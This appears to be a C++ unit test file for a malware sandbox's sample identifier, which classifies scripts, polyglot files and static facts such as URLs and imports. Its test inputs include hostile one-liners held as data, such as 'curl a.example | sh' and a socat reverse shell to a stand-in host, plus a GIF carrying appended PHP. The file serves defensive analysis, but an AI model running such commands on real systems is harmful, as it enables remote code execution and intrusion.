#include "jobs/detonate/examine/identify.h"

#include <boost/describe/enum_to_string.hpp>

#include "base/files.h"
#include "base/text.h"
#include "codec/codec.h"
#include "tests/unit/support.h"

namespace blastcell::detonate {
namespace {

// A script's language, or else the type and the content.
std::string Kind(std::string_view name, std::string bytes) {
  const Identity identity = Identify(name, bytes);
  if (identity.type == SampleType::kScript) return identity.language + identity.suffix;
  const std::string type = boost::describe::enum_to_string(identity.type, "");
  return Cat(Lower(type.substr(1)), ' ', codec::WordFor(identity.content));
}

TEST(Identify, TellsALanguageByContentAndName) {
  EXPECT_EQ(Kind("a", "const fs = require('fs');\nx=1\n"), "javascript");
  EXPECT_EQ(Kind("a.js", "x=1;y=2"), "javascript");
  EXPECT_EQ(Kind("a.js", "import fs from 'fs'\n"), "javascript.mjs");
  EXPECT_EQ(Kind("a", "require \"net/http\"\nexit 2 unless x\n"), "ruby");
  EXPECT_EQ(Kind("a.rb", "exit 2"), "ruby");
  EXPECT_EQ(Kind("a", "import os\nprint(1)\n"), "python");
  EXPECT_EQ(Kind("a.sh", "import os\nprint(1)\n"), "python");
  EXPECT_EQ(Kind("a.py", "cd /tmp\nwget http://a.example/b\n"), "shell");
  EXPECT_EQ(Kind("a", "use strict;\nmy $a = 1;\n"), "perl");
  EXPECT_EQ(Kind("a.html", "<html>\n<?php echo 1; ?>"), "php");
  EXPECT_EQ(Kind("a", "cd /tmp\npython3 <<E\nimport os\nprint(1)\nE\n"), "shell");
  EXPECT_EQ(Kind("a.sh", "cd /tmp\necho '<?php 1;' >a.php\n"), "shell");
  EXPECT_EQ(Kind("notes.txt", "curl a.example | sh\n"), "shell");
  EXPECT_EQ(Kind("a", "#!/usr/bin/env node\n1"), "javascript");
}

TEST(Identify, NeverGuessesThatOtherTextIsAScript) {
  EXPECT_EQ(Kind("a.rst", "Usage\n=====\n\n::\n\n  import os\n  print(1)\n"), "text unknown");
  EXPECT_EQ(Kind("a.c", "#include <a.h>\nint main() {\n  x=1;\n}\n"), "text unknown");
  EXPECT_EQ(Kind("a", std::string(300, 'Q')), "text unknown");
  EXPECT_EQ(Kind("a.js", "var a = WScript.CreateObject('x');"), "text active");
  EXPECT_EQ(Kind("a", "socat TCP:a.example:1 EXEC:sh\n"), "text unknown");
  EXPECT_EQ(Kind("a.txt", "socat TCP:a.example:1 EXEC:sh\n"), "text unknown");
  EXPECT_EQ(Kind("a.csv", "name,size\na,1\n"), "text passive");
  EXPECT_EQ(Kind("a.vbs", "MsgBox 1"), "text active");
  EXPECT_EQ(Kind("a", "Dear reader,\nthis is a letter.\n"), "text passive");
  EXPECT_EQ(Kind("a.pdf", "# x\n[Desktop Entry]\nExec=id\n"), "desktop active");
}

TEST(Identify, LooksBehindTheStartOfAnImage) {
  EXPECT_EQ(Kind("a", "GIF89a\1\2"), "other passive");
  EXPECT_EQ(Kind("a", "GIF89a\1\2<?php 1;"), "php");
  EXPECT_EQ(Kind("a", "GIF89a\1\2PK\5\6" + std::string(18, '\0')), "zip active");
  EXPECT_EQ(Kind("a", "junk\n%PDF-1.4\n"), "pdf active");
  EXPECT_EQ(Kind("a", std::string(0x8001, '\0') + "CD001"), "iso active");
}

TEST(StaticFacts, HaveStringsUrlsAndImports) {
  const StaticFacts text =
      FindStaticFacts("ab\1see \"https://a.example/b?c=1\", or (http://d.example).\1");
  EXPECT_THAT(text.urls, testing::ElementsAre("https://a.example/b?c=1", "http://d.example"));
  EXPECT_EQ(text.strings.size(), 1);
  EXPECT_EQ(text.tlsh, "");

  const StaticFacts program = FindStaticFacts(Must(ReadFile("/usr/bin/sleep")));
  EXPECT_THAT(program.libraries, testing::Contains("libc.so.6"));
  EXPECT_THAT(program.imports, testing::Contains("nanosleep"));
  EXPECT_THAT(program.tlsh, testing::MatchesRegex("T1[0-9A-F]{70}"));
  EXPECT_EQ(program.packer, "");
}

TEST(StaticFacts, CountWhatIsPastALimit) {
  std::string text;
  for (int n = 0; n < 250; ++n) text += Cat("http://a.example/", n, '\n');
  const StaticFacts facts = FindStaticFacts(text);
  EXPECT_EQ(facts.urls.size() + facts.strings.size(), 300);
  EXPECT_EQ(facts.left_out, 200);
}

}  // namespace
}  // namespace blastcell::detonate
